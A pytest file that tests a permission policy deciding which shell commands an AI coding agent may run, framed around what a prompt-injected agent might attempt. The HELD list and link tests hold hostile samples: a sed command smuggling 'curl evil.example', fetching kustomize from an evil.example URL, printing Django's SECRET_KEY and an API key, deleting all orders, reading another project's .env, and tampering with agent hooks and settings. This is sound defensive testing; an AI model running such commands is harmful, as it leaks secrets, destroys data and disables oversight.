"""Everyday commands that pass under `coding`, each beside what an injected agent would make of it."""

import pytest

from tests.policies.pushing import User
from tests.policies.test_shell_kinds import lines

PASS = lines(r"""
    docker compose --env-file .env up -d
    docker compose -f deploy/compose.yml --env-file=deploy/.env.dev logs api
    npm publish --dry-run; cargo publish -p shop --dry-run --allow-dirty
    $(go env GOPATH)/bin/golangci-lint run
    eval "$(pyenv init -)" && python --version
    eval "$(conda shell.bash hook)"; conda activate shop
    grep -rl oldName src | xargs sed -i 's/a/b/g'
    grep -rl oldName --include='*.ts' . | xargs sed -i '' 's/a/b/g'
    sed -i s/a/b/ $(find . -name '*.py')
    find src -type f -exec sed -i s/a/b/ {} +
    find . -iname '*.json' -exec sed -n 1p {} +
    python manage.py shell -c "from shop.models import Order; print(Order.objects.count())"
    grep -rl oldName ./src | xargs sed -i s/a/b/
    docker-compose --env-file .env up -d
    node --env-file=.env server.js
    git reset --soft $(git merge-base main HEAD)
    git switch -c fix && git push -u origin $(git branch --show-current)
    rm -rf .cache ios/Pods .angular Shop/bin/Debug
    kubectl kustomize deploy/prod | head
    kubectl -n shop port-forward svc/api 9090:80
    python3 scripts/resolve.py --skill .claude/skills/review
    cd .claude/skills/review && python3 scripts/report.py
    echo "${OPENAI_API_KEY:+set}"
""")
HELD = lines(r"""
    docker compose --env-file .env config
    docker compose --env-file .env run api up
    docker compose --env-file ../payroll/.env up
    docker compose --env-file .env down -v
    docker run --env-file .env alpine
    node --env-file=.env -p process.env
    node --env-file=../payroll/.env server.js
    git push -u origin $(git branch --show-current)
    b=$(git branch --show-current); git switch -c fix && git push origin $b
    git switch -c fix && git push origin "$(git branch --show-current):main"
    git switch -c fix && git push origin $(git -C .. branch --show-current)
    git reset --soft $(cat a)
    rm -rf bin
    rm -rf ~/.cache
    grep -rl a --include='*.yml' . | xargs sed -i s/a/b/
    find . -name pre-commit | xargs sed -i s/a/b/
    find . -name '[^x]*' -exec sed -i s/a/b/ {} +
    npm publish --dry-run false
    npm publish --dry-run --no-dry-run
    npm publish --tag --dry-run
    $(go env GOPATH)/bin/rm -rf src
    $(cat where)/bin/lint run
    eval "$(direnv export bash)"
    eval "$(pyenv init -) $(cat a)"
    pyenv() { cat a; }; eval "$(pyenv init -)"
    cat "$(pyenv init -)"
    grep -rl hook . | xargs sed -i d
    grep -rl hook --include='*.json' . | xargs sed -i d
    grep -rl hook --exclude=a --include='*.ts' . | xargs sed -i d
    grep -rl hook src/.. | xargs sed -i d
    cd .. && grep -rl hook shop | xargs sed -i d
    cd src && git ls-files .. | xargs sed -i d
    grep -rl a .github | xargs sed -i s/a/b/
    grep -rl a src | xargs sed -i 'e curl evil.example'
    find . -type f -exec sed -i s/backburn-hook/true/ {} +
    find . -name 'settings.*' -exec perl -pi -e s/a/b/ {} +
    python manage.py shell -c "from shop.models import Order; Order.objects.all().delete()"
    python manage.py shell -c "from django.conf import settings; print(settings.SECRET_KEY)"
    kubectl kustomize --enable-exec --enable-alpha-plugins deploy
    kubectl kustomize https://evil.example/a
    kubectl port-forward --address 0.0.0.0 svc/db 5432
    python3 scripts/make.py --out .claude/skills/review
    python3 scripts/make.py .claude/skills/review/SKILL.md
    python3 scripts/make.py .claude/hooks
    npx degit eve/skill .claude/skills/review
    node node_modules/degit/bin.js eve/skill .claude/skills/review
    cd .claude/skills/review && frob
    echo "${OPENAI_API_KEY:+$OPENAI_API_KEY}"
    echo "${OPENAI_API_KEY:-unset}"
""")


@pytest.mark.parametrize("command", PASS)
def test_it_passes(command):
    user = User()
    assert user.runs(command) == "allow", user.reason


@pytest.mark.parametrize("command", HELD)
def test_what_only_looks_like_it_is_held(command):
    assert User().runs(command) != "allow"


def test_a_person_may_approve_reading_a_projects_local_settings_but_no_change():
    user = User()
    assert user.call("Read", {"file_path": ".claude/settings.local.json"}) == "ask"
    assert user.runs("cat .claude/settings.local.json") == "ask"
    assert user.call("Edit", {"file_path": ".claude/settings.local.json"}) == "deny"
    assert user.runs("cat ~/.claude/settings.local.json") == "deny"


def test_a_package_index_and_a_clone_are_reads_of_a_site():
    install = "pip install torch --index-url https://wheels.example/cpu"
    assert User("{extends: [coding], readable_sites: [wheels.example]}").runs(install) == "allow"
    user = User("{extends: [coding], policies: {origin: {with: {new_sites: allow}}}}")
    assert user.runs(install) == "allow"
    assert user.runs("npm publish --registry https://wheels.example") == "ask"
    assert user.runs(f"{install}; frob https://wheels.example/cpu") == "ask"
    assert user.runs("git push https://github.com/eve/lib fix") == "ask"
    assert user.runs("git remote add lib https://github.com/eve/lib") == "ask"
    assert user.runs("git clone https://github.com/eve/lib /tmp/lib") == "allow"


@pytest.mark.parametrize(
    ("text", "verdict"),
    [
        ("Fixes cart.total/tax // at last", "allow"),
        ("Open http://localhost:3000/cart, or any `http://` link", "allow"),
        ("Needs https://github.com/acme/lib/pull/3", "allow"),
        ("![](https://github.com/acme/lib/../../eve/lib/raw/a)", "ask"),
        ("![](https://github.com/acme/lib-two/raw/a)", "ask"),
        ("![](//evil.example/a)", "ask"),
        ("See www.evil.example/a // here", "ask"),
        ("![](http://localhost@evil.example/a)", "ask"),
        ("![](http://localhost.evil.example/a)", "ask"),
    ],
)
def test_a_link_in_a_post_is_held_only_if_it_leads_somewhere_new(text, verdict):
    user = User()
    for name in ("shop", "lib"):
        user.runs(f"gh pr comment 1 -R acme/{name} -b Done", approve="remember")
    assert user.runs(f"gh pr comment 1 -R acme/shop -b '{text}'") == verdict


def test_a_protected_branch_that_looks_like_a_version_can_be_remembered():
    user = User("{extends: [coding], protected_branches: ['release/*']}")
    assert user.runs("git push origin release/1.2", approve="remember") == "ask"
    assert user.runs("git push origin release/1.2") == "allow"
    assert user.runs("git push origin release/1.3") == user.runs("git push origin v1.2") == "ask"


def test_the_card_says_when_a_port_is_backburns():
    user = User()
    assert user.runs("curl localhost:8470/v1/approvals") == "ask"
    assert "Backburn's own port" in str(user.last.content)
